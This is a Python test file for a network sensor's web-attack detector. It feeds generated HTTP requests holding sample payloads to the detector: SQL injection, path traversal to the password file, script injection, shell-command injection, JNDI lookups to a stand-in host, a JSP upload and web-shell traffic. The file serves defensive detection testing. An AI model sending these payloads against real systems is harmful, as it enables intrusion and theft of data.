"""The detector of web attacks, on generated requests."""

import base64
import json
from random import Random
from urllib.parse import quote

import numpy as np
import pytest

from sensord.analyzers.batches import RecordBatch
from sensord.analyzers.http import HTTP
from sensord.config import Config
from sensord.detect.detector import DetectorContext
from sensord.detect.web.activities import MAX_ACTIVITIES
from sensord.detect.web.detector import WebDetector
from sensord.detect.web.model import read_model, write_model
from sensord.detect.web.tokens import build_vocabulary
from sensord.incidents.alerts import HomeNetworks
from sensord.training.web_text import BENIGN, fit_model, score_texts, tokenize_texts
from tests.analyzers.dialogues import CLIENT, SECRET, SERVER, Dialogue, build_packets
from tests.packets import build_capture

INJECTION = "7' union select login, hash from staff-- "
OUTSIDE_HOST = "203.0.113.9"


def build_request(uri="/", **columns):
    defaults = {"ts": 1.6e9, "id.orig_h": "10.0.0.1", "id.resp_h": "10.0.0.2", "id.orig_p": 40000, "id.resp_p": 80}
    defaults |= {"uri": uri, "raw_uri": uri.encode(), "status_code": 200, "response_body_len": 100}
    return defaults | {"request_body_len": len(columns.get("body_sample", b""))} | columns


def create_detector():
    return WebDetector(DetectorContext(Config(), None, (), HomeNetworks(()).contains_addresses, is_live=True))


def detect_findings(requests, batch_size=10_000):
    detector, batch = create_detector(), RecordBatch.from_dicts(HTTP, requests)
    parts = (batch[start : start + batch_size] for start in range(0, len(batch), batch_size))
    return [finding for part in parts for finding in detector.process_requests(part)] + detector.flush_findings()


def build_shell_session(**columns):
    random = Random(1)
    bodies = [base64.b64encode(random.randbytes(300)) for _ in range(5)]
    return [
        build_request("/img/cache.php", body_sample=body, response_body_len=40 + 200 * index, **columns)
        for index, body in enumerate(bodies)
    ]


@pytest.mark.parametrize(
    ("columns", "expected_syntax", "expected_part"),
    [
        ({"uri": "/stock?part=" + quote(INJECTION)}, "SQL injection", "the URL"),
        ({"uri": "/stock?part=" + quote(quote(INJECTION))}, "SQL injection", "the URL"),
        ({"body_sample": b"state=" + base64.b64encode(INJECTION.encode())}, "SQL injection", "the body"),
        ({"uri": "/export?name=..%2f..%2f..%2fetc%2fpasswd"}, "path traversal", "the URL"),
        ({"body_sample": b'{"note":"\\u003cscript\\u003ealert(7)\\u003c/script\\u003e"}'}, "cross-site", "the body"),
        ({"body_sample": b"<peer>x;uname -a &amp;&amp; whoami</peer>"}, "shell commands", "the body"),
        ({"user_agent": "${jndi:ldap://lookup.example/a}"}, "a JNDI lookup", "the User-Agent header"),
        ({"header_sample": b"X-Trace: ${jndi:rmi://lookup.example/a}\n"}, "a JNDI lookup", "a cookie or another"),
        ({"body_sample": b'Content-Disposition: form-data; name="f"; filename="logo.jsp"'}, "the upload", "the body"),
    ],
)
def test_evidence_names_the_syntax_and_the_part(columns, expected_syntax, expected_part):
    (finding,) = detect_findings([build_request(**columns)])
    assert f"syntax of {expected_syntax}" in finding.evidence[0].text
    assert f"found in {expected_part}" in finding.evidence[0].text


def test_benign_text_that_resembles_attacks_has_no_finding():
    uris = (
        "/search?q=credit+union+select+savings&sort=order+by+date",
        "/odata/Orders?$filter=City eq 'Paris' or Total gt 5",
        "/pixel;sz=1x1;id=77;ord=${CACHEBUSTER}?gdpr=${GDPR}",
        "/theme/css/../fonts/regular.woff",
    )
    bodies = (
        b'{"command":"status","path":"/var/log/messages","@type":"Report"}',
        b"comment=It's Bob's turn; he said \"don't\" -- see <b>page 3</b>",
        b'Content-Disposition: form-data; name="f"; filename="logo.png"',
    )
    assert not detect_findings([*map(build_request, uris), *(build_request(body_sample=body) for body in bodies)])


def test_shell_session_needs_an_unlinked_script_with_one_client_on_a_home_server():
    assert detect_findings(build_shell_session())[-1].stage == "web shell"
    assert not detect_findings(build_shell_session(**{"id.resp_h": OUTSIDE_HOST}))
    assert not detect_findings([build_request("/form"), *build_shell_session(referrer="http://shop.example/form")])
    sessions = zip(build_shell_session(), build_shell_session(**{"id.orig_h": "10.0.0.3"}), strict=True)
    assert not detect_findings([request for pair in sessions for request in pair])
    assert not detect_findings([request | {"response_body_len": 2} for request in build_shell_session()])


def test_tunnel_is_found_by_its_polls():
    polls = [build_request("/t.php", header_sample=b"X-Op: %d\n" % index, response_body_len=0) for index in range(3)]
    (finding,) = detect_findings([build_request("/t.php", body_sample=b"SSH-2.0-Client\r\n"), *polls])
    assert finding.stage == "http tunnel"


def test_command_output_marks_success():
    (finding,) = detect_findings([build_request("/a.php?x=1", response_sample=b"uid=33(www) gid=33(www)")])
    assert finding.is_successful


def test_class_download_names_the_class_server_as_source():
    (finding,) = detect_findings([build_request("/Payload.class", user_agent="Java/1.8.0")])
    assert (finding.src, finding.dst, finding.stage) == ("10.0.0.2", "10.0.0.1", "class download")


def test_missing_paths_are_a_scan_unless_other_requests_succeed():
    missing = [build_request(f"/page{index}", status_code=404) for index in range(100)]
    last = detect_findings(missing)[-1]
    assert "100 distinct paths" in last.evidence[0].text
    assert not detect_findings([each for request in missing for each in (request, build_request("/index"))])
    assert not detect_findings(missing[:1] * 100)


def test_findings_are_independent_of_batch_size():
    attacks = [build_request("/a?b=" + quote(INJECTION), ts=1.6e9 + 7 * index) for index in range(50)]
    requests = build_shell_session() + attacks
    assert detect_findings(requests, 1) == detect_findings(requests, 7) == detect_findings(requests)


def test_flood_of_clients_does_not_evict_a_reported_activity():
    attack = build_request("/a?b=" + quote(INJECTION))
    flood = RecordBatch.from_dicts(HTTP, [build_request("/x", status_code=404)])[np.zeros(4 * MAX_ACTIVITIES, int)]
    flood.rows["orig_h"]["low"] += 256 + np.arange(len(flood))
    detector, batch = create_detector(), RecordBatch.from_dicts(HTTP, [attack])
    findings = [finding for each in (batch, flood, batch) for finding in detector.process_requests(each)]
    assert [finding.evidence[0].text[:14] for finding in findings] == ["sent 1 request", "sent 2 request"]


def test_random_escapes_and_long_texts_get_finite_scores():
    random, model = Random(2), read_model()
    pieces = b"%", b"%25", b"%u00", b"\\x", b"\\u", b"&#", b"&#x", b"&amp;", b"QUFB" * 9, b"41" * 20, b";", b"\xff"
    texts = [b"".join(random.choices(pieces, k=random.choice((0, 1, 5, 50, 9000)))) for _ in range(100)]
    assert np.isfinite(score_texts(model, tokenize_texts([*texts, b"(" * 99_999], model.vocabulary))).all()


def test_fitted_model_separates_its_classes_after_storage(tmp_path):
    vocabulary = build_vocabulary(["union", "select"])
    texts = tokenize_texts([b"a=1' union select 2", b"a=select a union", b"a=1"], vocabulary)
    model = fit_model(texts, np.array([0, BENIGN, BENIGN]), np.tile(np.arange(3), 50), vocabulary)
    write_model(model, tmp_path / "web.safetensors")
    assert (score_texts(read_model(tmp_path / "web.safetensors"), texts) > 0).tolist() == [True, False, False]


def test_analyze_reports_one_incident_without_secrets(sensord, tmp_path):
    body = b"password=" + SECRET + b"&part=" + quote(INJECTION).encode()
    head = b"POST /stock?token=%s HTTP/1.1\r\nHost: shop.example\r\nCookie: s=%s\r\n" % (SECRET, SECRET)
    messages = [
        (CLIENT, head + b"Content-Length: %d\r\n\r\n" % len(body) + body),
        (SERVER, b"HTTP/1.1 500 Error\r\nContent-Length: %d\r\n\r\n" % len(SECRET) + SECRET),
    ] * 3
    messages += [
        (CLIENT, b"GET / HTTP/1.1\r\nAccept: ${jndi:ldap://lookup.example/a}\r\n\r\n"),
        (SERVER, b"HTTP/1.1 200 OK\r\nContent-Length: 23\r\n\r\nuid=33(www) gid=33(www)"),
    ]
    (tmp_path / "web.pcap").write_bytes(build_capture(build_packets(Dialogue(messages, port=80))))
    sensord("analyze", tmp_path / "web.pcap", "--out", tmp_path / "out")
    (incident,) = map(json.loads, (tmp_path / "out/incidents.jsonl").read_text().splitlines())
    assert (incident["family"], incident["src"], incident["dst"]) == ("web_attack", "10.0.0.1", "10.0.0.2")
    assert {fact["text"] for fact in incident["evidence"]} >= {
        "sent 4 requests with the syntax of SQL injection (3), a JNDI lookup (1); found in the body (3), "
        "a cookie or another header (1); reply statuses: 5xx (3), 2xx (1)",
        "received the output of a system command or a system file in 1 response",
    }
    assert {"type": "url", "value": "http://shop.example/stock?token=REDACTED"} in incident["indicators"]
    assert not [path for path in (tmp_path / "out").iterdir() if SECRET in path.read_bytes()]


def test_sessions_and_findings_continue_after_a_restart():
    requests = [*build_shell_session(), *(build_request(f"/q?id={index}{quote(INJECTION)}") for index in range(3))]
    expected, batch = detect_findings(requests), RecordBatch.from_dicts(HTTP, requests)
    detector, findings = create_detector(), []
    for index in range(len(batch)):
        findings += detector.process_requests(batch[index : index + 1])
        (header, arrays), detector = detector.save_state(), create_detector()
        detector.restore_state((json.loads(json.dumps(header)), arrays))
    assert expected[0].stage == "web shell"
    assert findings + detector.flush_findings() == expected


@pytest.mark.parametrize("key", ["activities.slots", "activities.first_seen", "activities.dst_port"])
def test_invalid_state_is_refused(key):
    detector = create_detector()
    list(detector.process_requests(RecordBatch.from_dicts(HTTP, build_shell_session())))
    header, arrays = detector.save_state()
    with pytest.raises(ValueError, match=key.partition(".")[2]):
        create_detector().restore_state((header, arrays | {key: arrays[key] * 0 - 5}))
